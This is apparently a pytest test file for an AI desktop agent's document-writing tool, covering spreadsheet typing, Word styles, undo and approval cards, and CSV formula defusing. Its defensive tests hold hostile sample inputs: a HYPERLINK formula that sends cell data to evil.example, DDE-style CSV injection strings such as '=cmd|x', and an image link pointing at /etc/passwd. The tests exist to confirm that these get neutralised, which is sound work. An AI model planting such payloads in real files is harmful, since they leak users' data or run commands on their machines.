import csv
import datetime
import io

import docx
import openpyxl
import pytest
from hypothesis import given
from hypothesis import strategies as st

from desktop.agent.cards import Answer
from desktop.tools.documents.csv_cells import defused
from tests.support.documents_rig import parts, pdf, run, word, workbook
from tests.support.script import call
from tests.support.world import APPROVE, DENY

PLANTED = '=HYPERLINK("http://evil.example/?"&A1)'
TYPED = {
    "-5": -5,
    "12.50": 12.5,
    "1,234.50": 1234.5,
    "1.234,50 €": 1234.5,
    "$20": 20,
    "7.5%": 0.075,
    "**42**": 42,
    "+5.2%": 0.052,
    "(1,200.50)": -1200.5,
    "09:30": datetime.time(9, 30),
    "36:15:00": datetime.timedelta(hours=36, minutes=15),
    "12.50 CHF": 12.5,
    "USD 5": 5,
    "33.333333333333336": pytest.approx(100 / 3),
    "TRUE": True,
    "2026-03-05": datetime.datetime(2026, 3, 5),
    "2026-03-05 09:30": datetime.datetime(2026, 3, 5, 9, 30),
    "a\\|b<br>c": "a|b\nc",
}
TEXT = ["+44 20 7946 0958", "+447946095800", "4111111111111111", "1e5", "01/02/2026", "2026-02-30", "2*3*4", "__init__"]
TEXT += [PLANTED, "{=1+1}", "@SUM(1)", "-2+3", "http://a.example", "NaN", "<r><t>x</t></r>", "١٢", "007"]
TEXT += ["+44", "+1.2025550123", "(3)", "25:61", "50:50"]


def table(*rows):
    return "\n".join(f"| {' | '.join(row)} |" for row in [rows[0], ["---"] * len(rows[0]), *rows[1:]])


async def test_a_workbook_has_typed_cells_and_text_stays_text(world):
    cells = [*TYPED, *TEXT]
    await world.use(call("write_file", path="a.xlsx", content=table(["h"] * len(cells), cells)))
    row = openpyxl.load_workbook(world.documents / "a.xlsx").active[2]
    assert [cell.value for cell in row] == [*TYPED.values(), *TEXT]
    assert "f" not in {cell.data_type for cell in row} and [c.number_format for c in row[:2]] == ["General", "0.00"]


async def test_each_table_is_a_sheet_and_no_prose_is_lost(world):
    codes = table(["Zip"], ["02134"], ["90210"])
    content = f"# Report\n\n## Q1: a/b\nBefore.\n\n{codes}\n\nAfter.\n\n## Q1: a/b\nA | B\n-|-\n- | -\n\n{codes}"
    ran = await world.use(call("write_file", path="a.xlsx", content=content))
    book = openpyxl.load_workbook(world.documents / "a.xlsx")
    assert book.sheetnames == ["Q1 a b", "Q1 a b 2", "Sheet3"] and list(book.worksheets[1].values)[1] == ("-", "-")
    assert [cell.value for cell in book.active["A"]] == ["Zip", "02134", "90210", None, "Report", "Before.", "After."]
    assert "+## Q1 a b\n+1: Zip\n+2: 02134" in ran.cards[0].items[0].preview.patch
    assert await world.undo() == [] and not list(world.documents.iterdir())


async def test_only_a_formula_asked_for_is_one_and_it_always_gets_a_card_that_says_so(world):
    await world.use(call("write_file", path="a.txt", content="a"), Answer("approve", scope="chat"))
    content = table(["n"], ["4"], [PLANTED], ["=SUM(A2:A2)"])
    ran = await world.use(call("write_file", path="a.xlsx", content=content, formulas=["=SUM(A2:A2)"]))
    assert [cell.data_type for cell in openpyxl.load_workbook(world.documents / "a.xlsx").active["A"]] == list("snsf")
    (item,) = ran.cards[0].items
    assert item.title.endswith("with 1 formula") and item.preview.patch.endswith("+4: [formula =SUM(A2:A2)]")
    assert "1 cell that looked like a formula stayed text" in ran.results[0].content
    assert not (await world.use(call("write_file", path="b.xlsx", content=content), DENY)).cards


async def test_a_word_file_uses_real_styles_lists_tables_and_links(world):
    content = (
        "# Memo\n\nDear **A *B***,\nsee [this](https://a.example/x) ![logo](/etc/passwd) [f](file:///x).\x01\n\n"
        "1. one\n   - inner\n2. two\n\n> said\n\n7. seven\n\n```\n  code\n```\n\n---\n\n"
        + table(["H", "I"], ["a<br>b", ""])
    )
    ran = await world.use(call("write_file", path="a.docx", content=content))
    document = docx.Document(world.documents / "a.docx")
    assert [(p.style.name, p.text) for p in document.paragraphs if p.text] == [
        ("Heading 1", "Memo"),
        ("Normal", "Dear A B,\nsee this [Image: logo] [f](file:///x)."),
        *[("List Number", "one"), ("List Bullet", "inner"), ("List Number", "two"), ("Quote", "said")],
        *[("List Number", "seven"), ("Normal", "  code")],
    ]
    assert [(r.text, r.bold, r.italic) for r in document.paragraphs[1].runs[1:3]] == [
        ("A ", True, None),
        ("B", True, True),
    ]
    assert document.paragraphs[1].hyperlinks[0].url == "https://a.example/x"
    assert [[cell.text for cell in row.cells] for row in document.tables[0].rows] == [["H", "I"], ["a\nb", ""]]
    patch = ran.cards[0].items[0].preview.patch
    assert "+2. two" in patch and "+7. seven" in patch and "this (https://a.example/x)" in patch


async def test_saysos_own_document_can_be_written_again_until_someone_else_has_saved_it(world):
    path = world.documents / "a.docx"
    await world.use(call("write_file", path="a.docx", content="one"))
    await world.use(call("edit_file", path="a.docx", old_text="one", new_text="two"))
    answers = [Answer("edit", values={"content": "mine"}), APPROVE]
    ran = await world.use(call("write_file", path="a.docx", content="three"), answers)
    assert ran.cards[1].items[0].preview.patch.endswith("-two\n+mine")
    docx.Document(path).save(path)
    ran = await world.use(call("write_file", path="a.docx", content="four"))
    assert "would lose" in ran.results[0].content and docx.Document(path).paragraphs[0].text == "mine"


@pytest.mark.parametrize(
    ("name", "before", "content", "expected"),
    [
        ("a.xlsx", workbook(S=[[1]]), table(["a"]), "write a copy under another name"),
        ("a.docx", word(run("x")), "y", "write a copy under another name"),
        ("a.docx", b"not a document", "y", "damaged"),
        ("a.pdf", pdf("all ASCII"), "y", "not plain text"),
        ("a.txt", word(), "y", "not plain text"),
        ("a.pdf", None, "y", "would not make a working .pdf file"),
        ("a.rtf", rb"{\rtf1 x}", "y", "not plain text"),
        ("a.xls", None, "y", "Write .docx, .xlsx"),
        ("a.xlsm", None, table(["a"]), "Write .xlsx instead"),
        ("a.xlsx", None, "a,b\n1,2", "markdown tables"),
        ("a.xlsx", None, table(["a"], ["x|y"]), "Line 3 has 2 cells"),
        ("a.docx", None, table(["a"], ["x|y"]), "Line 3 has 2 cells"),
        ("a.xlsx", None, table(["a"], ["x" * 40_000]), "at most 32,767 characters"),
    ],
    ids=lambda value: value[:20] if isinstance(value, str) else "",
)
async def test_a_write_that_would_lose_something_gets_an_error_and_no_card(world, name, before, content, expected):
    if before:
        world.write(f"Documents/{name}", before)
    ran = await world.use(call("write_file", path=name, content=content))
    assert expected in ran.results[0].content and not ran.cards
    assert [path.read_bytes() for path in world.documents.iterdir()] == [before] * bool(before)


async def test_a_product_is_not_taken_for_emphasis(world):
    await world.use(call("write_file", path="a.docx", content="5*3*2 is *30*"))
    assert docx.Document(world.documents / "a.docx").paragraphs[0].text == "5*3*2 is 30"


async def test_a_footnote_or_a_bracketed_label_is_not_dropped(world):
    lines = ["Paid[^1]", "[^1]: Twice", "[Name]: Ann"]
    await world.use(call("write_file", path="a.docx", content="\n\n".join(lines)))
    assert [paragraph.text for paragraph in docx.Document(world.documents / "a.docx").paragraphs] == lines


async def test_a_new_document_names_no_author_and_points_at_nothing_outside(world):
    await world.use(call("write_file", path="a.docx", content="![x](https://a.example/x.png)"))
    assert not any(
        b"External" in part or b"python-docx" in part
        for part in parts((world.documents / "a.docx").read_bytes()).values()
    )


@pytest.mark.parametrize(
    ("written", "saved"),
    [
        ("a,-5,+44 20 7946 0958,-1.5e-3,-,-$5.00,+1-555-0100", None),
        ('a,"Hello, -you","thanks, @bob",a=b', None),
        ("-12.50 EUR,-5kg,-3 °C", None),
        ('-5,"-5",-5+A1,"-5"+A1,-A1,-1 -cmd', "-5,\"-5\",'-5+A1,\"'-5\"+A1,'-A1,'-1 -cmd"),
        ("Betrag;Text\n-5,50;Miete", None),
        ('=1+1,"=A1&""x""",@SUM(1),-2+3, =1,+cmd|x', "'=1+1,\"'=A1&\"\"x\"\"\",'@SUM(1),'-2+3,' =1,'+cmd|x"),
        ("a;=1\tb\t=2\r\n=3", "a;'=1\tb\t'=2\r\n'=3"),
        ('a,b\nx;"y,=1+1"', 'a,b\nx;"y,\'=1+1"'),
        ("\ufeff=1", "\ufeff'=1"),
    ],
)
def test_csv_cells_that_a_spreadsheet_would_run_get_an_apostrophe_and_numbers_do_not(written, saved):
    assert defused(written, ())[0] == (saved or written)


@given(
    st.lists(st.lists(st.text('=@a1," \n', max_size=5), min_size=2, max_size=3), max_size=4), st.sampled_from(",;\t")
)
def test_no_cell_of_any_csv_is_left_a_formula_and_nothing_else_changes(rows, separator):
    csv.writer(written := io.StringIO(), delimiter=separator).writerows([["h", "i"], *rows])
    saved, _ = defused(written.getvalue(), ())
    assert not any(
        cell.startswith(("=", "@")) for row in csv.reader(io.StringIO(saved), delimiter=separator) for cell in row
    )
    assert saved.replace("'", "") == written.getvalue()


async def test_a_csv_keeps_the_users_formulas_and_those_asked_for_but_no_planted_one(world):
    path = world.write("Documents/a.csv", "n,=A1\r\nx,y\r\n")
    ran = await world.use(call("edit_file", path="a.csv", old_text="y", new_text="=cmd|x"))
    assert path.read_bytes() == b"n,=A1\r\nx,'=cmd|x\r\n" and "+x,'=cmd|x" in ran.cards[0].items[0].preview.patch
    ran = await world.use(call("write_file", path="a.csv", content="=B1,=B2\n", formulas=["=B2"]))
    assert path.read_bytes() == b"'=B1,=B2\r\n" and ran.cards[0].title.endswith("with 1 formula")
